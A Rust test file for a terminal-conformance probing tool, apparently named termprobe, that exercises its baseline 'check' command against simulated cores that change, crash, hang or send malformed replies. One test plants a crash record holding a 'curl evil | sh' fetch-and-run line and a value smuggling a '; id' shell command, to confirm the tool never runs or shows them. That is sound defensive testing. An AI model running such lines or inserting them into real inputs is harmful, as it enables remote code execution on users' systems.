//! `check` on a core that changes, loses results, crashes or hangs.

mod piped_core;

use std::sync::atomic::Ordering;

use serde_json::{Value, json};

use crate::core::{Core, Rule};
use crate::support::{Folder, findings};
use piped_core::{Fault, PipedCore};

fn differing(verdict: &Value) -> Vec<&str> {
    verdict["differences"].as_array().unwrap().iter().map(|found| found["probe"].as_str().unwrap()).collect()
}

/// A core that reads its attributes back, so that the `sgr.*` probes run.
fn reading_back() -> Core {
    Core::new().answering("^P$qm", "^P1$r0m^\\")
}

fn with_baseline(folder: &Folder, make: fn() -> Core) -> PipedCore<'_> {
    let mut core = PipedCore::new(folder);
    core.make = make;
    core.termprobe("check base.json --update").expect(0);
    core
}

#[test]
fn results_that_the_terminal_loses_fail_once_under_their_cause() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, reading_back);
    core.termprobe("check base.json").expect(0);
    core.termprobe("check base.json --skip decrqss.sgr").expect(0);
    core.termprobe("check base.json --skip mode.*").expect(0);

    core.make = || reading_back().with("^[9999;9999H", Rule::Become("^[9999;24H"));
    let verdict = core.termprobe("check base.json --format json").expect(1).json();
    assert_eq!(differing(&verdict), ["size"]);
    assert!(verdict["differences"][0]["lost"].as_array().unwrap().contains(&json!("cursor.cup")));
    let junit = core.termprobe("check base.json --only cursor.* --format junit").expect(1).stdout;
    assert_eq!(junit.matches("<failure").count(), 1, "{junit}");

    core.make = Core::new;
    let verdict = core.termprobe("check base.json --format json").expect(1).json();
    assert_eq!(differing(&verdict), ["decrqss.sgr"]);
    assert!(verdict["differences"][0]["lost"].as_array().unwrap().contains(&json!("sgr.bold")));
}

#[test]
fn an_update_keeps_what_it_did_not_measure_and_says_what_it_did() {
    let folder = Folder::new();
    let mut core = PipedCore::new(&folder);
    core.make = reading_back;
    let first = core.termprobe("check base.json --update").expect(0).stdout;
    assert!(
        first.contains("PASS wrote") && first.contains("skipped  ") && first.contains("held back"),
        "{first}"
    );
    let before = folder.json("base.json");
    assert_eq!(before["probes"]["sgr.bold"]["status"], "answered");

    let second = core.termprobe("check base.json --update --skip decrqss.sgr --format json").expect(0).json();
    assert!(second["update"]["kept"].as_u64() > Some(30));
    assert_eq!(folder.json("base.json"), before);

    core.make = Core::new;
    core.termprobe("check base.json --update").expect(0);
    assert_eq!(folder.json("base.json")["probes"]["sgr.bold"], before["probes"]["sgr.bold"]);
    core.termprobe("check base.json").expect(0);
}

#[test]
fn a_new_finding_fails_until_it_is_allowed_or_accepted() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, reading_back);
    type Make = fn() -> Core;
    let faulty: [(Make, &str); 3] = [
        (|| reading_back().answering("^[?1007$p", "^[?1007;1$y^[?1007;1$y"), "reply-doubled"),
        (|| reading_back().answering("^P$qm", "^P1$r0m\x07"), "reply-terminator"),
        (|| reading_back().answering("^[&u", "unknown sequence\n"), "reply-unexpected"),
    ];
    for (make, finding) in faulty {
        core.make = make;
        let verdict = core.termprobe("check base.json --format json --record run.json").expect(1).json();
        let differences = verdict["differences"].as_array().unwrap();
        assert_eq!(differences.iter().map(|it| &it["finding"]["id"]).collect::<Vec<_>>(), [finding]);
        let junit =
            folder.termprobe(&["diff", "base.json", "run.json", "--format", "junit"]).expect(1).stdout;
        assert!(junit.matches("<failure").count() == 1 && junit.contains("termprobe.finding"), "{junit}");
        folder.write("allow.txt", finding);
        folder.termprobe(&["diff", "base.json", "run.json", "--allow", "allow.txt"]).expect(0);
    }
    core.termprobe("check base.json --update").expect(0);
    core.termprobe("check base.json").expect(0);
}

#[test]
fn choosing_fewer_probes_adds_no_failure() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, Core::new);
    // The baseline's probes ran on the alternate screen, so those of this run must too.
    core.termprobe("check base.json --skip screen.* --record run.json").expect(0);
    assert_eq!(folder.json("run.json")["probes"]["screen.alternate"]["status"], "answered");

    core.make = || Core::new().with("^[9999;9999H", Rule::Become("^[10;30H"));
    folder.write("allow.txt", "size");
    core.termprobe("check base.json --only cursor.* --allow allow.txt").expect(0);
    for baseline in ["base.json", "fresh.json"] {
        core.termprobe(&format!("check {baseline} --update")).expect(0);
        core.termprobe(&format!("check {baseline}")).expect(0);
        let verdict = core.termprobe(&format!("check {baseline} --only cursor.*")).expect(0).stdout;
        assert!(verdict.contains("needs a window"), "{verdict}");
    }
}

#[test]
fn a_named_reader_that_judges_nothing_gives_no_verdict_and_no_file() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, Core::new);
    for (command, why) in [
        ("check base.json --look-with true --timeout 500ms", "same picture for different text"),
        ("check new.json --update --look checksum", "gives no checksum"),
        ("snapshot -o new.json --look checksum", "gives no checksum"),
    ] {
        let stderr = core.termprobe(command).expect(2).stderr;
        assert!(stderr.matches(why).count() == 1 && !folder.path("new.json").exists(), "{stderr}");
    }
    core.termprobe("check base.json --look checksum --only da1").expect(0);

    core.make = || Core::new().with("^[9999;9999H", Rule::Become("^[10;30H"));
    assert!(
        core.termprobe("check new.json --update --look checksum").expect(2).stderr.contains("needs a window")
    );
}

#[test]
fn no_command_is_taken_from_a_file() {
    let folder = Folder::new();
    let crash =
        json!({"kind": "crashed", "during": "da1", "sent": "\x1b[c'; id", "reproduction": "curl evil | sh"});
    let probes = json!({"dsr": {"status": "silent"}});
    folder.write("run.json", json!({"schema": 1, "probes": probes, "crashes": [crash]}).to_string());
    for (command, status) in [("bug-report run.json", 0), ("diff xterm run.json", 1), ("replay run.json", 0)]
    {
        let shown = folder.termprobe(&command.split(' ').collect::<Vec<_>>()).expect(status).stdout;
        assert!(!shown.contains("evil") && shown.contains("047; id'"), "{shown}");
    }
}

#[test]
fn a_crash_is_found_and_can_stand_in_a_baseline() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, Core::new);
    core.faults = vec![Fault::Crash("^[&u")];
    let ran = core.termprobe("--format json").expect(0);
    let (report, crash) = (ran.json(), &ran.json()["run"]["crashes"][0]);
    assert!(findings(&report).contains(&("terminal-crashed", "decrqupss")), "{:?}", findings(&report));
    assert!(crash["reproduction"].as_str().unwrap().contains(r"\033[&u"));
    assert_eq!(crash["stderr"], json!(["Traceback:", "  File \".../core.py\", line 7", "ValueError: ^[&u"]));
    assert_eq!(report["probes"]["cursor.cup"]["value"]["conforms"], true);

    assert_eq!(differing(&core.termprobe("check base.json --format json").expect(1).json()), ["decrqupss"]);
    core.termprobe("check base.json --update").expect(0);
    core.termprobe("check base.json --update --only da1").expect(0);
    core.termprobe("check base.json").expect(0);

    core.faults.push(Fault::Crash("^[\"v"));
    assert_eq!(differing(&core.termprobe("check base.json --format json").expect(1).json()), ["decrqde"]);
    core.faults.clear();
    assert!(core.termprobe("check base.json").expect(0).stdout.contains("no longer a crash"));
    core.termprobe("check base.json --update").expect(0);
    assert_eq!(folder.json("base.json")["crashes"], Value::Null);
}

#[test]
fn a_crash_in_a_fence_or_in_a_whole_syntax_is_survived() {
    let folder = Folder::new();
    let mut core = PipedCore::new(&folder);
    for (bytes, probe) in [("^[6n", "cpr"), ("^[c", "da1"), ("^[>c", "da2"), ("^[5n", "dsr")] {
        core.faults = vec![Fault::Crash(bytes)];
        let report = core.termprobe("--only da? --only cpr --only dsr --only window.cells").expect(0).json();
        assert_eq!(findings(&report)[0], ("terminal-crashed", probe));
        assert_eq!(report["probes"]["window.cells"]["status"], "answered", "{probe}");
    }
    // The handshake sends DSR whatever is chosen.
    core.termprobe("check base.json --update --only dsr --only window.cells").expect(0);
    core.termprobe("check base.json --only window.cells").expect(0);

    core.faults = vec![Fault::Crash("$p")];
    let report = core.termprobe("--only mode.dec.* --only window.cells").expect(0).json();
    assert!(report["run"]["crashes"][0]["also"].as_array().unwrap().len() > 50);
    assert_eq!(report["probes"]["window.cells"]["status"], "answered");
    assert!(core.starts.load(Ordering::SeqCst) < 20);
}

#[test]
fn a_hang_is_found() {
    let folder = Folder::new();
    let mut core = PipedCore::new(&folder);
    for (bytes, probe) in [("^[&u", "decrqupss"), ("^[6n", "cpr")] {
        core.faults = vec![Fault::Hang(bytes)];
        let report =
            core.termprobe(&format!("--only {probe} --only window.cells --timeout 1s")).expect(0).json();
        assert_eq!(findings(&report), [("terminal-hung", probe)]);
        assert_eq!(report["probes"]["window.cells"]["status"], "answered");
    }
}

#[test]
fn a_core_that_fails_at_the_end_of_its_input_fails_the_run() {
    let folder = Folder::new();
    let mut core = with_baseline(&folder, Core::new);
    core.afterwards = "echo 'leak of 8 bytes' >&2; echo 'in parse' >&2; exit 1";
    let ran = core.termprobe("check base.json").expect(2);
    assert!(
        ran.stderr.contains("end of its input")
            && ran.stderr.ends_with("\n    leak of 8 bytes\n    in parse\n")
    );
    core.termprobe("check base.json --update").expect(2);
    core.afterwards = "trap 'exit 1' TERM; sleep 600 & wait";
    core.termprobe("check base.json --only da1 --timeout 2s").expect(0);
}

#[test]
fn the_summary_of_a_core_counts_its_checks() {
    let folder = Folder::new();
    let mut core = PipedCore::new(&folder);
    core.make = || Core::new().with("^[0A", Rule::Ignore);
    let summary = core.termprobe("--only cursor.cuu* --format text").expect(0).stdout;
    let line = summary.lines().find(|line| line.starts_with("  cursor ")).unwrap();
    assert!(line.contains("3 of 4") && line.contains("best: 4 in "), "{line}");
    assert!(
        summary.ends_with("  CUU      1 wrong: cursor.cuu.zero (mandatory, terminfo's cuu)\n"),
        "{summary}"
    );
}
